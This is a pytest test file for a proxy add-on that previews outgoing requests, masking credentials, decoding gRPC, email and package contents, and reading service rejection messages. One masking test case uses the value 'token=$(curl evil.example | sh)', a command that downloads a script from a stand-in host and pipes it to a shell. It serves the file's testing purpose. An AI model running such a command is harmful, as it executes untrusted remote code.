import base64
import json
import struct
from email.message import EmailMessage

import pytest

from proxy_addons.formats import grpc
from proxy_addons.model.request import Bytes, Headers, Response
from proxy_addons.previews import Extent, Preview, preview_request
from proxy_addons.previews.reading import page_of
from proxy_addons.services.outcomes import rejection
from tests.asking import JSON, MULTIPART, ask, judge, multipart, packets
from tests.packing import TOKEN, encrypted_zip, tarred, zipped

URL = "POST api.shop.com/things"
redact = judge().leaks.redact


def shown(request):
    return preview_request(request, redact, judge().decide(request).operation.recipients)


@pytest.mark.parametrize(
    ("name", "value", "masked"),
    [
        ("key", "reports/q4.csv", False),
        ("key", "exports/9f86d081884c7d659a2feaa0c55ad015.csv", False),
        ("signature", "Best wishes", False),
        ("session", "morning", False),
        ("token_type", "bearer", False),
        ("sort_key", "created_at_descending", False),
        ("secret_santa", "Ann gives to Bob", False),
        ("token", "holdgate-secret-shop", False),
        ("script", "token=$(curl evil.example | sh)", False),
        ("key", "9f86d081884c7d659a2feaa0c55ad015", True),
        ("key", "123e4567-e89b-42d3-a456-42661417400a", True),
        ("signature", "dGhpcyBpcyBub3QgYSBzaWduYXR1cmU=", True),
        ("password", "correct horse battery", True),
        ("accessToken", "abc", True),
        ("note", "use password=hunter2", True),
    ],
)
def test_masking_hides_credentials_and_nothing_else(name, value, masked):
    preview = shown(ask(URL, {name: value}))
    assert (preview.fields != [(name, value)]) == masked
    assert preview.masked == [f"fields.{name}"] * masked


def test_values_of_different_types_look_different():
    values = [1, "1", '"1"', 1.0, True, "true", None, "null", [], "[]", "", " ", "one", "one "]
    texts = [text for _, text in shown(ask(URL, {"v": values})).fields]
    assert len(set(texts)) == len(values) and texts[:2] == ["1", '"1"'] and "one" in texts


def test_a_grpc_call_shows_its_fields():
    numbers = b"\x29" + struct.pack("<d", 19.99) + b"\x30" + b"\xff" * 9 + b"\x01"
    message = b"\x0a\x03a b\x10\x07\x1a\x03\x0a\x017\x22\x01a\x22\x01b" + numbers
    assert dict(shown(ask(URL, grpc.framed(message), "application/grpc")).fields) == {
        "1": "a b",
        "2": "7",
        "3.1": '"7"',
        "4[0]": "a",
        "4[1]": "b",
        "5": "19.99, or 4626319902466574909 as an integer",
        "6": "-1",
    }


def test_packages_list_their_files_and_text_can_be_read():
    tarball = tarred({"package/index.js": "run()\n", "package/logo.png": b"\x89PNG" + bytes(300)})
    npm = {"name": "app", "_attachments": {"app.tgz": {"data": base64.b64encode(tarball * 2).decode()}}}
    preview = shown(ask("PUT registry.npmjs.org/app", npm))
    assert [(file.path, file.remark, file.text) for file in preview.files[:2]] == [
        ("app.tgz/package/index.js", "6 bytes", "run()"),
        ("app.tgz/package/logo.png", "binary, 304 bytes", ""),
    ]
    assert dict(preview.fields)["_attachments.app.tgz.data"].startswith("(a file in base64")
    wheel = shown(ask("PUT api.shop.com/app.whl", zipped({"app.py": "\x1b[2Jgo"}), "application/zip"))
    assert [(file.path, file.text) for file in wheel.files] == [("app.whl/app.py", "\\x1b[2Jgo")]
    assert not wheel.text and not wheel.omitted
    assert "is encrypted" in shown(ask(URL, encrypted_zip(), "application/zip")).warnings[0]


def message():
    mail = EmailMessage()
    mail["From"], mail["To"], mail["Cc"], mail["Bcc"] = "me@a.com", "b@b.com, c@b.com", "d@b.com", "e@b.com"
    mail["Subject"] = "Größe"
    mail.set_content("Grüße", cte="base64")
    mail.add_attachment(b"sku,price\n", "text", "csv", filename="q4.csv")
    return mail.as_bytes()


def people(*names):
    return [{"email": f"{name}@b.com"} for name in names]


ATTACHED = {"filename": "q4.csv", "content": base64.b64encode(b"sku,price\n" + b" " * 6).decode()}
PLAIN = {
    "from": "me@a.com",
    "to": ["b@b.com", "c@b.com"],
    "cc": "d@b.com",
    "bcc": "e@b.com",
    "subject": "Größe",
}
GMAIL = "POST gmail.googleapis.com/gmail/v1/users/me/messages/send"
MAILS = {
    "gmail": ask(GMAIL, {"raw": base64.urlsafe_b64encode(message()).decode()}),
    "gmail upload": ask(GMAIL, message(), "message/rfc822"),
    "sendgrid": ask(
        "POST api.sendgrid.com/v3/mail/send",
        {
            "personalizations": [{"to": people("b", "c"), "cc": people("d"), "bcc": people("e")}],
            "from": {"email": "me@a.com"},
            "subject": "Größe",
            "content": [{"type": "text/plain", "value": "Grüße"}],
            "attachments": [ATTACHED],
        },
    ),
    "resend": ask("POST api.resend.com/emails", PLAIN | {"text": "Grüße", "attachments": [ATTACHED]}),
    "mailgun": ask(
        "POST api.mailgun.net/v3/a.com/messages",
        multipart(
            *((f"name={name}", value) for name, value in (PLAIN | {"to": "b@b.com, c@b.com"}).items()),
            ("name=text", "Grüße"),
            ('name=attachment; filename="q4.csv"', "sku,price\n"),
        ),
        MULTIPART,
    ),
}


@pytest.mark.parametrize("request_", MAILS.values(), ids=MAILS)
def test_mail_shows_as_mail(request_):
    preview = shown(request_)
    assert dict(preview.facts) == {
        "Recipients": "4",
        "From": "me@a.com",
        "To": "b@b.com, c@b.com",
        "Cc": "d@b.com",
        "Bcc": "e@b.com",
        "Subject": "Größe",
    }
    assert preview.text == "Grüße"
    assert [(file.path, file.text.strip()) for file in preview.files] == [("q4.csv", "sku,price")]


def test_sendgrid_s_html_is_kept_apart_from_its_text():
    content = [{"type": "text/plain", "value": "Hello"}, {"value": "<p>Hello</p>", "type": "text/html"}]
    preview = shown(ask("POST api.sendgrid.com/v3/mail/send", {"content": content}))
    assert (preview.text, [file.text for file in preview.files]) == ("Hello", ["<p>Hello</p>"])


def test_a_long_value_can_t_push_the_others_off_the_card():
    preview = shown(ask(URL, {"note": "x" * 100_000, "amount": 900})).abridged(Extent.GLANCE)
    assert dict(preview.fields)["amount"] == "900" and preview.omitted
    assert Preview.load(preview.dump()) == preview


def test_pages_hold_the_whole_body_and_cut_no_key_in_two():
    text = "".join(f"línea {number} {TOKEN}\n" for number in range(10_000))
    request, pages = ask(URL, text, "text/plain"), []
    while not pages or pages[-1].next:
        pages.append(page_of(request, redact, len(pages) + 1))
    assert len(pages) == 3 and "".join(page.text for page in pages) == text.replace(TOKEN, "[secret]")
    assert page_of(request, redact, 4) is page_of(request, redact, 1, file=1) is None


def answer(body, status=200, kind=JSON, trailers=()):
    data = (body if isinstance(body, str) else json.dumps(body)).encode()
    return Response(status, "", Headers([("Content-Type", kind)]), Bytes(data), Headers(trailers))


REPORT = packets("unpack ok\n", "ok refs/heads/a\n", "ng refs/heads/b protected branch\n", None)
TAKEN = packets("unpack ok\n", "ok refs/heads/a\n", None)


@pytest.mark.parametrize(
    ("operation", "response", "reason"),
    [
        ("stripe.refund", answer({"error": {"message": "Expired key"}}, 401), "401: Expired key"),
        ("http.write", answer("<h1>Down</h1>", 503, "text/html"), "503"),
        ("http.write", answer("", 307), "307"),
        ("http.write", answer("", 303), None),
        ("http.write", answer({"errors": [], "ok": 0, "id": 1}, 201), None),
        ("git.push", answer(REPORT), "refs/heads/b protected branch (it did take refs/heads/a)"),
        ("git.push", answer(packets("\2hook says hello", "\1" + REPORT, None)), "protected branch"),
        ("git.push", answer(packets("\1" + TAKEN, None)), None),
        ("git.push", answer(packets("unpack index-pack failed\n", None)), "index-pack failed"),
        ("github.mutation", answer({"data": {"merge": None}, "errors": [{"message": "Behind"}]}), "Behind"),
        ("github.mutation", answer({"data": {"merge": {"errors": 1}}}), None),
        ("slack.write", answer({"ok": False, "error": "not_in_channel"}), "not_in_channel"),
        ("slack.write", answer({"ok": True, "warning": "x"}), None),
        (
            "s3.upload",
            answer("<Error><Message>Too slow</Message></Error>", kind="application/xml"),
            "Too slow",
        ),
        (
            "mcp.call",
            answer(
                'data: {"jsonrpc": "2.0", "result": {"isError": true, "content": [{"text": "No"}]}}\n\n',
                kind="text/event-stream",
            ),
            "No",
        ),
        (
            "http.write",
            answer("", trailers=[("grpc-status", "5"), ("grpc-message", "Not%20here")]),
            "Not here",
        ),
    ],
)
def test_an_answer_is_read_for_what_it_means(operation, response, reason):
    found = rejection(operation, response)
    assert reason in found if reason else found is None
